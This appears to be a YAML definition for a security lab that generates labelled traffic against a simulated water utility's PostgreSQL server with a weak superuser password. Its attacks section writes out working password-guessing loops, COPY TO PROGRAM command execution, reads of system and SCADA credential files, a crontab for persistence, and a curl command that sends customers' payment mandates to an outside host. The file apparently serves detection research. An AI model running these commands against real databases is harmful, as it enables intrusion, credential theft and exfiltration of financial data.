title: A water company's meter database, open to the world with a common superuser password
weakness: a weak password, and no limit on guesses
cwe: 521
closed_by: The superuser has a long random password, so every guess fails.
split: train
needs: {curl: curl, gzip: gzip}
attack_count: 77
# A run of guesses is slow, and must not be spread among too much other work to fit a window.
pace_ms: 120
values:
  database: "@{pick('metering', 'telemetry', 'waterworks')}"
  # The wrapper in /usr/bin is a Perl script, and slow to start.
  psql: >-
    $(set -- /usr/lib/postgresql/*/bin/psql; echo $1) -XwAt
    'host=@{db.address} port=@{db.sql.port} dbname=@{database} sslmode=disable gssencmode=disable
    application_name='
  common: >-
    password 12345678 admin123 qwerty123 letmein1 changeme welcome1 iloveyou passw0rd trustno1
  weak_password: "@{pick('postgres123', 'Password1', 'administrator')}"
  analyst: "@{person()}"
  analyst_key: "@{word()}-@{hex(8)}"
  keeper: "@{person()}"
  keeper_key: "@{word()}-@{hex(8)}"
  gateway_key: "@{hex(16)}"
  scada_file: "/etc/@{pick('scada', 'pumps', 'plc')}/@{pick('login.conf', 'remote.cred')}"
  scada_password: "@{word()}@{hex(8)}"
  households: "@{pick('households', 'bill_payers', 'occupiers')}"
  mandate: "DD-@{hex(10)}"
  exchange: "/srv/@{pick('exchange', 'transfer')}"
hosts:
  db:
    files:
      "@{scada_file}": "operator=pumps\npassword=@{scada_password}\n"
      "@{exchange}/tariff.conf": "band=domestic\npence_per_m3=@{number(150, 260)}\n"
      "@{exchange}/rainfall.csv": "north,4.5\nsouth,2.0\n"
    setup: |
      install -d -o postgres /var/spool/cron/crontabs
      chown postgres @{exchange}
    services:
      sql:
        server: postgresql
        settings:
          database: "@{database}"
          method: password
          config: |
            log_line_prefix = '[%p] %q%h '
            log_error_verbosity = terse
          sql: |
            ALTER ROLE postgres PASSWORD '@{weak_password if weak else hex(32)}';
            CREATE ROLE @{analyst} LOGIN PASSWORD '@{analyst_key}';
            CREATE ROLE @{keeper} LOGIN SUPERUSER PASSWORD '@{keeper_key}';
            CREATE ROLE gateway LOGIN PASSWORD '@{gateway_key}';
            CREATE TABLE readings AS SELECT n AS meter, n * 7 AS litres FROM generate_series(1, 60) n;
            CREATE TABLE @{households} (name text, mandate text);
            INSERT INTO @{households} VALUES ('@{person()}', '@{mandate}');
            GRANT SELECT, INSERT ON readings TO @{analyst}, gateway;
  regulator:
    network: outside
    traced: false
    services:
      http:
        server: partner
        # Nothing is played until this port opens, and so until the database is ready.
        start: |
          until pg_isready -q -h @{db.address} -p @{db.sql.port} -U gateway; do sleep 0.1; done
          exec python3 /opt/partner.py
  depot:
    network: outside
    traced: false
    services:
      http: {server: partner}

ordinary:
  store_reading:
    run: >-
      PGPASSWORD=@{gateway_key} @{psql} -U gateway
      @[ for _ in range(number(2, 4)) ]
      -c 'INSERT INTO readings VALUES (@{number(61, 900)}, @{number(10, 9000)})' @[ endfor ]
  read_meter:
    vary:
      count: "SELECT count(*) FROM readings WHERE litres > @{number(10, 400)}"
      # The misspelt column is an honest mistake.
      sql: "SELECT @{pick('litres', 'meter, litres', 'max(litres)', 'liters')} FROM readings WHERE meter = @{number(1, 60)}"
    run: PGPASSWORD=@{analyst_key} @{psql} -U @{analyst} -c @{count | quote} -c @{sql | quote} || true
  mistype:
    look_alike: true
    weight: 1.5
    vary: {sql: "COPY (SELECT * FROM readings LIMIT @{number(1, 3)}) TO STDOUT"}
    run: >-
      PGPASSWORD=@{pick(analyst_key[:-1], analyst_key | upper, analyst_key[1:])} @{psql} -U @{analyst} -c '';
      PGPASSWORD=@{analyst_key} @{psql} -U @{analyst} -c @{sql | quote}
  read_exchange:
    look_alike: true
    vary: {sql: "SELECT pg_read_file('@{exchange}/@{pick('tariff.conf', 'rainfall.csv')}')"}
    run: &keeper >-
      PGPASSWORD=@{keeper_key} @{psql} -U @{keeper}
      -c 'SELECT @{pick('max(meter)', 'count(*)', 'sum(litres)')} FROM readings' -c @{sql | quote}
  export_readings:
    look_alike: true
    vary:
      file: "@{exchange}/week@{number(1, 52)}.csv"
      sql: >-
        COPY (SELECT * FROM readings LIMIT 3) TO
        @{pick("'" ~ file ~ "'", "PROGRAM 'gzip >" ~ file ~ ".gz'")} CSV
    run: *keeper
  report_usage:
    look_alike: true
    weight: 0.7
    vary:
      sql: >-
        COPY (SELECT sum(litres) FROM readings) TO PROGRAM
        'curl -so /dev/null -d @- @{regulator.http.url}/monthly-usage'
    run: *keeper
  maintain:
    look_alike: true
    vary:
      sql: >-
        @{pick('SELECT rolname, rolvaliduntil FROM pg_roles WHERE rolcanlogin',
               'DO $$BEGIN PERFORM count(*) FROM readings; END$$',
               'GRANT SELECT ON readings TO ' ~ analyst)}
    run: *keeper

attacks:
  spray:
    summary: Tries one common password on several likely accounts.
    tactic: credential_access
    technique: T1110.003
    vary: {guess: "@{pick(common.split()[1:])}"}
    run: >-
      for name in @{pick('admin root dba', 'pgsql test admin', 'dbadmin guest root')};
      do PGPASSWORD=@{guess} @{psql} -U $name -c ''; done
    sign: "@{guess}"
    repeats: 3
  start_shell:
    summary: Guesses the superuser's password, and starts a command with no output.
    tactic: execution
    technique: T1059.004
    vary:
      command: "@{pick('sleep 0.01', 'whoami', 'id')}"
      sql: "COPY (SELECT WHERE false) TO PROGRAM '@{command} >/dev/null'"
      first: &first "@{number(0, 8)}"
    run: &guess >-
      for guess in @{common.split()[first | int:first | int + 2] | join(' ')} @{weak_password};
      do PGPASSWORD=$guess @{psql} -U postgres -c @{sql | quote} && break; done
    # Each guess opens with this, the last one too. Nobody else logs in as the superuser.
    sign: &as_superuser user·postgres·
    repeats: 3
    operation: {relation: PROCESS_EXEC, shows: ["bin/@{command.split()[0]}"]}
  test_file_access:
    summary: Guesses the password, and has the server read a system file and discard it.
    tactic: initial_access
    technique: T1078.001
    vary:
      file: "@{pick('/etc/passwd', '/etc/group', scada_file)}"
      sql: "DO $$BEGIN PERFORM @{pick('pg_read_file', 'pg_read_binary_file')}('@{file}'); END$$"
      first: *first
    run: *guess
    sign: *as_superuser
    repeats: 3
    operation: {relation: FILE_OPEN, shows: ["file:@{file}"]}
  read_pump_login:
    summary: Guesses the password, and reads the pumps' login from a file.
    tactic: credential_access
    technique: T1552.001
    after: [test_file_access]
    vary: {sql: "SELECT pg_read_file('@{scada_file}'@{pick('', ', 0, 200', ', 0, 4096')})", first: *first}
    run: *guess
    sign: *as_superuser
    repeats: 3
    operation: &run {relation: NET_RECV, shows: ["@{sql}"]}
    consequence: {relation: NET_SEND, shows: ["@{scada_password}"]}
  dump_households:
    summary: Guesses the password, and takes the customers' payment mandates.
    tactic: collection
    technique: T1213
    vary:
      sql: "@{pick('COPY ' ~ households ~ ' TO STDOUT', 'SELECT * FROM ' ~ households, 'SELECT name, mandate FROM ' ~ households)}"
      first: *first
    run: *guess
    sign: *as_superuser
    repeats: 3
    operation: *run
    consequence: {relation: NET_SEND, shows: ["@{mandate}"]}
  write_crontab:
    summary: Guesses the password, and writes a crontab that nothing in the lab runs.
    tactic: persistence
    technique: T1053.003
    after: [start_shell]
    vary:
      file: /var/spool/cron/crontabs/postgres
      sql: "COPY (SELECT '*/@{number(2, 30)} * * * * id >/tmp/@{word()}') TO '@{file}'"
      first: *first
    run: *guess
    sign: *as_superuser
    repeats: 3
    operation: {relation: FILE_OPEN, shows: ["file:@{file}"]}
    consequence: {relation: FILE_WRITE, shows: ["file:@{file}"]}
  post_households:
    summary: Guesses the password, and has the server post the mandates to a host outside.
    tactic: exfiltration
    technique: T1048.003
    after: [start_shell]
    vary:
      sql: "COPY @{households} TO PROGRAM 'curl -so /dev/null -d @- @{depot.http.url}/@{word()}'"
      first: *first
    run: *guess
    sign: *as_superuser
    repeats: 3
    operation: *run
    consequence: {relation: NET_SEND, shows: ["@{mandate}"]}
